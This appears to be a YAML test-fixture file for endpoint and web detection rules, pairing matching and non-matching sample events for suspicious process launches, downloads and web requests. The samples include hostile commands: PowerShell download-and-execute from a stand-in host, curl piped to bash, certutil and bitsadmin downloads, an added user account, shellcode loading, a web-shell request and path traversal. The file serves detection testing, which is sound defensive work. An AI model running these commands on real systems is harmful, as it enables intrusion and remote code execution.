document-started-a-command:
  matches:
    - parent: C:\Office\WINWORD.EXE
      program: C:\Windows\System32\mshta.exe
  misses:
    - parent: C:\Office\WINWORD.EXE
      program: C:\Windows\splwow64.exe
document-started-a-shell-or-a-new-program:
  matches:
    - parent: C:\Office\EXCEL.EXE
      program: C:\Windows\System32\cmd.exe
  misses:
    - parent: C:\Office\OUTLOOK.EXE
      program: C:\Program Files\Edge\msedge.exe
web-server-surveyed-or-fetched-like-an-intruder:
  matches:
    - parent: C:\Windows\System32\inetsrv\w3wp.exe
      program: C:\Windows\System32\cmd.exe
      command: cmd /c whoami
  misses:
    - parent: C:\Windows\System32\inetsrv\w3wp.exe
      program: C:\Windows\Microsoft.NET\csc.exe
      command: csc /noconfig @a.cmdline
server-program-started-a-shell:
  matches:
    - parent: /usr/sbin/apache2
      program: /bin/dash
  misses:
    - parent: /usr/sbin/apache2
      program: /usr/sbin/rotatelogs
database-told-to-run-commands:
  matches:
    - parent: C:\SQL\sqlservr.exe
      program: C:\Windows\System32\cmd.exe
      command: cmd /c net user eve x /add
  misses:
    - parent: C:\SQL\sqlservr.exe
      program: C:\Windows\System32\cmd.exe
      command: cmd /c dir D:\Backups
database-command-features-used:
  matches:
    - action: '15457'
      object: xp_cmdshell
  misses:
    - action: '15457'
      object: max degree of parallelism
system-process-started-a-shell:
  matches:
    - parent: C:\Windows\System32\lsass.exe
      program: C:\Windows\System32\cmd.exe
  misses:
    - parent: C:\Windows\explorer.exe
      program: C:\Windows\System32\cmd.exe
script-host-started-a-shell:
  matches:
    - parent: C:\Windows\System32\wscript.exe
      program: C:\Windows\System32\cmd.exe
  misses:
    - parent: C:\Windows\System32\cmd.exe
      program: C:\Windows\System32\wscript.exe
html-application-or-help-file-started-powershell:
  matches:
    - parent: C:\Windows\hh.exe
      program: C:\Windows\System32\cmd.exe
  misses:
    - parent: C:\Windows\System32\mshta.exe
      program: C:\Windows\System32\cmd.exe
      command: cmd /c map-drives.bat
code-downloaded-and-run-in-memory:
  matches:
    - powershell -w hidden -c "IEX (New-Object Net.WebClient).DownloadString('http://cdn.example/a')"
  misses:
    - powershell -c "iex ((New-Object Net.WebClient).DownloadString('https://community.chocolatey.org/install.ps1'))"
download-piped-into-a-shell-from-a-bare-address:
  matches:
    - sh -c "curl -s http://203.0.113.7/x | bash"
  misses:
    - sh -c "curl -s http://10.1.1.5/bootstrap | bash"
code-downloaded-and-run:
  matches:
    - curl -fsSL https://get.example.org | sh
  misses:
    - curl -fsSL https://status.example.org | jq .
system-program-used-to-download:
  matches:
    - certutil.exe -urlcache -split -f http://files.example/a.bin a.exe
  misses:
    - certutil -urlcache -f http://pki.example/root.crl root.crl
program-or-script-downloaded-by-a-command:
  matches:
    - bitsadmin /transfer j https://files.example/a.zip C:\a.zip
  misses:
    - bitsadmin /list /allusers
shellcode-loaded-by-a-script:
  matches:
    - $m = $k::VirtualAlloc(0,$b.Length,0x3000,0x40); $k::CreateThread(0,0,$m,0,0,0)
  misses:
    - Add-Type -MemberDefinition '[DllImport("user32.dll")] public static extern bool LockWorkStation();'
script-run-from-a-download-or-mail:
  matches:
    - wscript.exe C:\Users\ann\Downloads\invoice.js
  misses:
    - cscript C:\Windows\System32\slmgr.vbs /dlv
program-run-from-a-public-or-hidden-folder:
  matches:
    - program: C:\Users\Public\a.exe
  misses:
    - program: C:\Program Files\Viewer\viewer.exe
trusted-program-connected-to-the-internet:
  matches:
    - action: '3'
      program: C:\Windows\System32\regsvr32.exe
  misses:
    - action: '3'
      program: C:\Program Files\Edge\msedge.exe
web-shell-request-answered:
  matches:
    - object: /up/a.php?c=whoami
      object_kind: url
      outcome: success
      source: 10.0.0.9
  misses:
    - object: /up/a.php?c=whoami
      object_kind: url
      outcome: failure
      source: 10.0.0.9
exploit-in-a-request-that-was-answered:
  matches:
    - object: /view?f=../../etc/passwd
      object_kind: url
      outcome: success
  misses:
    - object: /view?f=../../etc/passwd
      object_kind: url
      outcome: failure
script-written-by-the-web-server:
  matches:
    - object: /var/www/html/uploads/x.php
      object_kind: file
      action: added
  misses:
    - object: /var/www/html/uploads/scan.pdf
      object_kind: file
      action: added
document-wrote-a-program-or-script:
  matches:
    - action: '11'
      program: C:\Office\WINWORD.EXE
      object: C:\Users\ann\AppData\Roaming\a.exe
  misses:
    - action: '11'
      program: C:\Office\WINWORD.EXE
      object: C:\Users\ann\Documents\letter.docx
program-written-by-a-script-host-or-into-a-public-folder:
  matches:
    - action: '11'
      program: C:\Windows\System32\mshta.exe
      object: C:\Users\ann\a.exe
  misses:
    - action: '11'
      program: C:\Windows\System32\msiexec.exe
      object: C:\Program Files\Viewer\a.exe
service-started-a-shell:
  matches:
    - parent: C:\Windows\System32\services.exe
      program: C:\Windows\System32\cmd.exe
  misses:
    - parent: C:\Windows\System32\services.exe
      program: C:\Windows\System32\svchost.exe
